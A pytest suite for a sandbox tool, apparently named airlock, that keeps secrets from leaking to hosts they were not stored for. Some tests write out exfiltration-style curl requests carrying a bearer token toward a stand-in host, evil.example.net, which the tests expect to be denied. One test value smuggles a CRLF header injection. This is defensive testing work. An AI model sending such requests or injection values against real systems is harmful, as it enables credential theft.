"""A secret reaches the hosts that it was stored for, and nothing else."""

import base64
import contextlib
import os
import re
from pathlib import Path

import pytest

from lab.airlock import ROOT
from support import CURL, Sandbox, Terminal, eventually, sandbox_processes

pytestmark = pytest.mark.small_trust_store

SEND = f'{CURL} -sS -H "Authorization: Bearer $TOKEN"'


@pytest.fixture(scope="module")
def box(airlock, token):
    return Sandbox(airlock, "--secret", "TOKEN", "--allow", "neighbour.example.com", "--allow", "api.example.com:8443")


def authorizations(world):
    return [request.headers["Authorization"] for request in world.shared.requests]


def search(file, start, end, needles):
    found = set()
    for at in range(start, end, 1 << 24):
        block = os.pread(file, min((1 << 24) + 256, end - at), at)
        found |= {needle for needle in needles if needle in block}
    return found


def search_file(path, needles):
    found, end = set(), 0
    with open(path, "rb") as file, contextlib.suppress(OSError):
        while True:
            start = os.lseek(file.fileno(), end, os.SEEK_DATA)
            end = os.lseek(file.fileno(), start, os.SEEK_HOLE)
            found |= search(file.fileno(), start, end, needles)
    return found


def search_memory(pid, needles):
    found = set()
    with open(f"/proc/{pid}/mem", "rb") as memory:
        for start, end in re.findall(r"^(\w+)-(\w+) r", Path(f"/proc/{pid}/maps").read_text(), re.MULTILINE):
            with contextlib.suppress(OSError, OverflowError):
                found |= search(memory.fileno(), int(start, 16), int(end, 16), needles)
    return found


@pytest.mark.short
def test_the_main_job(airlock, token, world):
    urls = ["https://api.example.com/user", "https://evil.example.net/"]
    task = ["--copy", f"{ROOT}/examples/task:/task", "--", "python3", "/task/agent.py", *urls]
    output = airlock("run", "--secret", "GITHUB_TOKEN=TOKEN", *task)
    assert authorizations(world) == [f"Bearer {token}"]
    assert re.search(r"I am uid 0 .* my token is ghp_airlock\w+\n", output)
    assert "403 airlock: request to evil.example.net denied: no rule allows" in output
    assert token not in output


def test_the_token_is_nowhere_to_be_found(airlock, create, token, world):
    sandbox = create("--secret", "TOKEN")
    placeholder = sandbox.sh(f"{SEND} -v https://api.example.com/ > /root/log 2>&1; sync; printf %s $TOKEN").encode()
    assert authorizations(world) == [f"Bearer {token}"]
    needles = [placeholder, token.encode(), base64.b64encode(token.encode())[:40], token.encode().hex().encode()]

    # Finding the placeholder shows that the search would have found the token.
    assert search_memory(sandbox.vmm(), needles) == {placeholder}
    assert search_file(sandbox.machine / "disk", needles) == {placeholder}
    files = {path.stat().st_ino: path for path in airlock.home.rglob("*") if path.is_file()}
    assert set().union(*(search_file(path, needles) for path in files.values())) == {placeholder}
    for pid in [airlock.daemon.pid, *sandbox_processes(sandbox.folder)]:
        assert token.encode() not in Path(f"/proc/{pid}/cmdline").read_bytes()
    replies = (
        airlock("secret", "ls", "--json") + airlock("inspect", sandbox.id) + airlock("audit", sandbox.id, "--json")
    )
    assert token not in replies
    assert ["TOKEN"] in [record["secrets"] for record in sandbox.audit()]


def test_only_credential_slots_are_filled(box, token, world):
    placeholder = box.sh("printf %s $TOKEN")
    box.sh("""curl -sS -u x-access-token:$TOKEN -H "X-Api-Key: $TOKEN" -H "X-Note: $TOKEN" -d $TOKEN \\
        "https://api.example.com/$TOKEN?key=$TOKEN" """)
    (request,) = world.shared.requests
    assert base64.b64decode(request.headers["Authorization"].split()[1]).decode() == f"x-access-token:{token}"
    assert request.headers["X-Api-Key"] == token
    assert (request.headers["X-Note"], request.body.decode()) == (placeholder, placeholder)
    assert request.target == f"/{placeholder}?key={placeholder}"


def test_a_secret_goes_only_where_it_was_stored_for(box, token, world):
    placeholder = box.sh("printf %s $TOKEN")
    box.sh(f"""{SEND} https://neighbour.example.com/ http://api.example.com/ https://api.example.com:8443/
        {SEND} -X TRACE https://api.example.com/; {SEND} https://api.example.com/""")
    assert authorizations(world) == [f"Bearer {placeholder}"] * 4 + [f"Bearer {token}"]


def test_no_secret_follows_a_redirect(box, token, world):
    placeholder = box.sh("printf %s $TOKEN")
    follow = f"{SEND} --location-trusted https://api.example.com/redirect?to=https://"
    assert "denied" in box.sh(follow + "evil.example.net/")
    box.sh(follow + "neighbour.example.com/")
    assert authorizations(world) == [f"Bearer {token}", f"Bearer {token}", f"Bearer {placeholder}"]
    assert world.forbidden.connections == 0


def test_one_sandboxs_placeholder_is_useless_in_another(box, create, token, world):
    placeholder = box.sh("printf %s $TOKEN")
    assert "denied" in create("--secret", "TOKEN").sh(f"TOKEN={placeholder}; {SEND} https://api.example.com/")
    assert authorizations(world) == []


def test_a_binding_can_narrow_but_not_widen(airlock, create, token, world):
    result = airlock.attempt("create", "--secret", "TOKEN@*.example.com")
    assert (result.returncode, "would widen the secret TOKEN" in result.stderr) == (1, True)
    sandbox = create("--secret", "TOKEN@GET api.example.com/repos/**")
    assert "denied" in sandbox.sh(f"{SEND} https://api.example.com/user")
    assert "denied" in sandbox.sh(f"{SEND} -X DELETE https://api.example.com/repos/a")
    sandbox.sh(f"{SEND} https://api.example.com/repos/a")
    assert authorizations(world) == [f"Bearer {token}"]


def test_other_slots_can_be_named(airlock, create, world):
    airlock("secret", "set", "K", "--for", "api.example.com", "--header", "X-Mine", "--query", "key", input="a&b")
    create("--secret", "K").sh('curl -sS -H "x-mine: $K" "https://api.example.com/?q=$K&key=$K"')
    (request,) = world.shared.requests
    assert request.headers["X-Mine"] == "a&b"
    assert re.fullmatch(r"/\?q=airlock\w+&key=a%26b", request.target)


def test_rotation_and_removal_reach_a_running_sandbox(airlock, create, world):
    airlock("secret", "set", "LIVE", "--for", "api.example.com", input="first")
    sandbox = create("--secret", "TOKEN=LIVE")
    sandbox.sh(f"{SEND} https://api.example.com/")
    # As saved by an editor on Windows.
    airlock("secret", "set", "LIVE", "--for", "api.example.com", input=b"\xef\xbb\xbfsecond\r\n", text=False)
    sandbox.sh(f"{SEND} https://api.example.com/")
    airlock("secret", "rm", "LIVE")
    assert "denied" in sandbox.sh(f"{SEND} https://api.example.com/")
    assert authorizations(world) == ["Bearer first", "Bearer second"]


def test_a_header_can_be_added_unasked(airlock, create, world):
    airlock("secret", "set", "ADDED", "--for", "api.example.com", "--inject", "Authorization: Basic me:{}", input="pw")
    create("--secret", "ADDED", "--allow", "neighbour.example.com").sh(
        "curl -sS https://api.example.com/ http://api.example.com/ https://neighbour.example.com/"
    )
    assert authorizations(world) == ["Basic " + base64.b64encode(b"me:pw").decode(), None, None]


@pytest.mark.parametrize("version", ["--http1.1", "--http2"])
def test_an_echo_gives_the_guest_only_the_placeholder(box, token, world, version):
    placeholder = box.sh("printf %s $TOKEN")
    for form, places in [("plain", 2), ("split", 3 if version == "--http1.1" else 2), ("gzip", 1)]:
        reply = box.sh(f"{SEND} {version} --compressed -D /dev/stdout https://api.example.com/echo?form={form}")
        assert (token in reply, reply.count(placeholder)) == (False, places), reply
        assert f"<Bearer {placeholder}>" in reply
    assert authorizations(world) == [f"Bearer {token}"] * 3
    assert {request.headers["Accept-Encoding"] for request in world.shared.requests} == {"identity"}

    login = base64.b64encode(f"me:{placeholder}".encode()).decode()
    assert box.curl(f"{version} -u me:$TOKEN https://api.example.com/echo")[1] == f"<Basic {login} me:{placeholder}>"
    status, body = box.curl(f'{version} -H "Authorization: $TOKEN" https://api.example.com/echo?form=compress')
    assert (status, "so it cannot be checked" in body) == (502, True)


def test_a_reply_cannot_expand_without_bound(box, world):
    status, body = box.curl('-H "Authorization: $TOKEN" https://api.example.com/echo?form=bomb')
    assert (status, "expands more than 100 times" in body) == (502, True)
    assert "expands more than" in box.audit("request")[-1]["reason"]


def test_replies_from_other_hosts_are_left_as_they_are(box, world):
    reply = box.sh("curl -sS -i --compressed -H 'Authorization: mine' https://neighbour.example.com/echo?form=gzip")
    assert ("content-encoding: gzip" in reply, reply.endswith("<mine>")) == (True, True)


def test_a_strangers_credential_is_refused_on_a_host_with_a_secret(airlock, box, create, token, world):
    stranger = "ghp_" + "s" * 36
    for arguments in (
        f"-H 'Authorization: Bearer {stranger}'",
        f"-H 'X_Api_Key: {stranger}' -H \"Authorization: Bearer $TOKEN\"",
        f'-H "Authorization: Bearer {stranger} $TOKEN"',
        f"-u me:{stranger}",
        f"-u {stranger}:$TOKEN",
    ):
        status, body = box.curl(f"{arguments} https://api.example.com/")
        assert (status, "--allow-other-credentials" in body) == (403, True), arguments
    assert box.curl(f"-u me:{stranger} http://api.example.com/")[0] == 403
    assert world.shared.connections == 0
    assert box.curl("https://api.example.com/")[0] == 200
    airlock("secret", "set", "LAX", "--for", "api.example.com", "--allow-other-credentials", input=token)
    assert create("--secret", "LAX").curl(f"-u me:{stranger} https://api.example.com/")[0] == 200


def test_removing_a_secret_cuts_the_streams_that_carried_it_but_rotating_it_does_not(airlock, create, world):
    airlock("secret", "set", "BRIEF", "--for", "api.example.com", input="the-first-value")
    sandbox = create("--secret", "TOKEN=BRIEF", "--allow", "api.example.com")
    with sandbox.start(f"{SEND} -N https://api.example.com/drip") as stream:
        stream.stdout.readline()
        airlock("secret", "set", "BRIEF", "--for", "api.example.com", input="the-second-value")
        assert [stream.stdout.readline() for _ in range(20)] == [".\n"] * 20
        airlock("secret", "rm", "BRIEF")
        assert stream.wait(60) != 0
    assert "BRIEF was withdrawn" in sandbox.audit("request")[-1]["reason"]


def test_a_secret_follows_its_file(airlock, create, world, tmp_path):
    file = tmp_path / "token"
    file.write_bytes(b"\xef\xbb\xbffirst\r\n")
    airlock("secret", "set", "FILED", "--for", "api.example.com", "--from-file", file)
    sandbox = create("--secret", "TOKEN=FILED")

    def send():
        refused = "has expired" in sandbox.sh(f"{SEND} https://api.example.com/")
        return "refused" if refused else authorizations(world)[-1]

    assert send() == "Bearer first"
    file.write_text("second")
    eventually(lambda: send() == "Bearer second")
    file.unlink()
    eventually(lambda: send() == "refused")
    file.write_text("second")
    eventually(lambda: send() == "Bearer second")
    airlock("secret", "rm", "FILED")


def test_a_secret_from_a_command_is_renewed_and_runs_out_without_the_daemon(fresh, world, tmp_path):
    fresh.serve(*world.serve_flags(), "--listen", "127.0.0.1:0")
    source = ["--for", "api.example.com", "--from-command", f"echo >> {tmp_path}/runs; wc -l < {tmp_path}/runs"]
    remote = fresh.with_key("--role", "admin")
    assert "only the operator" in remote.attempt("secret", "set", "SHORT", *source, "--ttl", "4s").stderr
    assert "only the operator" in remote.attempt("secret", "set", "SHORT", *source[:2], "--from-file", __file__).stderr
    assert not (tmp_path / "runs").exists()

    fresh("secret", "set", "SHORT", *source, "--ttl", "4s")
    sandbox = Sandbox(fresh, "--secret", "TOKEN=SHORT")
    sandbox.detach(f"for i in $(seq 300); do {SEND} https://api.example.com/; sleep 0.2; done")
    eventually(lambda: len(set(authorizations(world))) >= 2)
    fresh.stop()
    eventually(lambda: "has expired" in (fresh.home / f"audit/default/{sandbox.id}.jsonl").read_text())
    seen = set(authorizations(world))
    fresh.serve(*world.serve_flags())
    eventually(lambda: set(authorizations(world)) - seen)


def test_a_value_typed_at_a_terminal_is_not_shown(airlock):
    with Terminal(airlock, "secret", "set", "TYPED", "--for", "api.example.com") as terminal:
        terminal.expect("Value of TYPED: ")
        terminal.type("hidden-words\n")
        assert "hidden" not in terminal.expect("\n")
        assert terminal.process.wait(60) == 0
    assert "TYPED" in airlock("secret", "ls", "-q").split()


@pytest.mark.parametrize(
    ("value", "options", "cause"),
    [
        ("", [], "empty"),
        ("top\r\nX-Injected: secret", [], "line break"),
        ("topsecret", ["--for", "not a rule"], "bad rule"),
        ("topsecret", ["--header", "Host"], "cannot carry a secret"),
        ("topsecret", ["--for", "*"], "only to named hosts"),
        ("topsecret", ["--for", "tcp://db.example.com:5432"], "only to named hosts"),
        ("x", ["--inject", "Authorization: topsecret"], "must look like"),
        ("", ["--from-command", "echo topsecret; echo topsecret >&2; exit 3", "--ttl", "1h"], "3"),
        ("", ["--from-file", "/absent"], "unreadable"),
    ],
)
def test_a_bad_secret_is_refused_without_being_repeated(airlock, value, options, cause):
    result = airlock.attempt("secret", "set", "BAD", "--for", "api.example.com", *options, input=value)
    assert (result.returncode, cause in result.stderr, "top" in result.stderr) == (1, True, False)
    assert "BAD" not in airlock("secret", "ls", "-q").split()


def test_a_new_value_keeps_all_else_and_a_change_names_what_it_drops(airlock, create, world):
    options = ["--for", "api.example.com", "--inject", "X-Key: {}", "--query", "key"]
    assert "--for" in airlock.attempt("secret", "set", "TURNED", input="first value").stderr
    airlock("secret", "set", "TURNED", *options, input="first value")
    sandbox = create("--secret", "TURNED", "--allow", "a.test", "--deny", "b.test")
    result = airlock.attempt("secret", "set", "TURNED", input="second value")
    assert (result.returncode, result.stderr, sandbox.curl("https://api.example.com/")[0]) == (0, "", 200)
    assert world.shared.requests[-1].headers["X-Key"] == "second value"

    def dropped(*command):
        result = airlock.attempt(*command, input="third value")
        assert result.returncode == 0, result.stderr
        return sorted(line.removeprefix("airlock: dropped ") for line in result.stderr.splitlines())

    assert dropped("secret", "set", "TURNED", *options[:2]) == ["inject: 'X-Key: {}'", "query: 'key'"]
    assert dropped("policy", "set", sandbox.id, "--add", "--allow", "c.test") == []
    allow, deny, secret = dropped("policy", "set", sandbox.id, "--allow", "c.test")
    assert (allow, deny, "TURNED" in secret) == ("allow: 'a.test'", "deny: 'b.test'", True)
    for command in (["policy", "save", "turned"], ["ceiling", "set"]):
        assert dropped(*command, "--allow", "a.test", "--deny", "b.test") == []
        assert dropped(*command, "--allow", "a.test") == ["deny: 'b.test'"]
    airlock("ceiling", "rm")
